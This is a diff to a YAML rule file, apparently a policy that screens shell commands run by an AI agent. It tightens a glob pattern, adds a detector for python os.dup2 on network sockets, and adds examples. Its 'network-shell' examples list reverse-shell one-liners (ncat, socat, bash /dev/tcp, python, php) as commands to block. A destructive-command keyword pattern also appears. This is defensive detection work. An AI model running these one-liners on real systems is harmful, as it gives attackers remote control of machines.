@@ -70,7 +70,10 @@ rules:
         in_script: false
         where: local
         unless: { path: [project, outside, unknown] }
-      - { effect: execute, in_script: false, keyword: { "@program": { pattern: '[*?\[]' } } }
+      # A glob that hides a name, unlike one that lists scripts.
+      - effect: execute
+        in_script: false
+        keyword: { "@program": { pattern: '^[a-z?*]*(\?|\[[a-z-]+\])[a-z?*]*$|^[a-z]{1,3}\*[a-z]*$' } }
       - effect: execute
         in_script: false
         keyword: { "@program": { kind: [unknown, built] }, "-r|-R|--recursive": {}, "-f|--force": {} }
@@ -93,6 +96,7 @@ rules:
         - source .venv/bin/activate
         - bash scripts/build.sh
         - bash "$SCRIPT"
+        - for f in tests/*.sh; do "$f"; done
         - ssh build bash -s < setup.sh
 
   - id: network-shell
@@ -107,6 +111,7 @@ rules:
         word: "(?i)^(exec|system|shell)(:|,|$)"
         line: '(?i)(^| )(tcp|udp|sctp|ssl|openssl|dtls|socks|proxy)[\w-]*:'
       - { effect: [read, write, append], path: socket, program: [sh, bash, zsh, dash, ksh, ash] }
+      - { command: python:os.dup2, args: { 0: { in: network } } }
       - command: [perl, ruby, php, lua]
         keyword:
           "-e|-E|-r":
@@ -117,6 +122,7 @@ rules:
         - ncat -lvp 4444 --sh-exec bash
         - socat tcp-listen:4444,fork exec:bash,pty
         - bash -i >& /dev/tcp/example.com/4444 0>&1
+        - python3 -c 'import os, socket; s = socket.socket(); os.dup2(s.fileno(), 0)'
         - php -r '$s=fsockopen("example.com",4444);exec("sh -i <&3 >&3");'
       valid:
         - nc -zv localhost 5432
@@ -183,7 +189,9 @@ rules:
       line: ' (delete|drop|destroy|truncate|purge|wipe|erase|terminate|revoke|uninstall|unpublish|flush(all|db)|force push|(remove|reset) (repo|repository|project|database|db|branch|bucket|cluster|volume|user|member))( |$)'
       unless:
         # A path is judged by where it is.
-        - { line: " (file|files|directory|folder)$", option: [--path, --paths, --file_path], keyword: { "--repo|--bucket|--owner": { absent: true } } }
+        - line: " (file|files|directory|folder)$"
+          option: [--path, --paths, --file_path]
+          keyword: { "--repo|--bucket|--owner": { absent: true } }
         - line: '^\S+ (get|list|search|describe|preview|check) | drag (and )?drop| delete (lines?|text|cell|breakpoint|symbol)\b'
     examples:
       invalid:
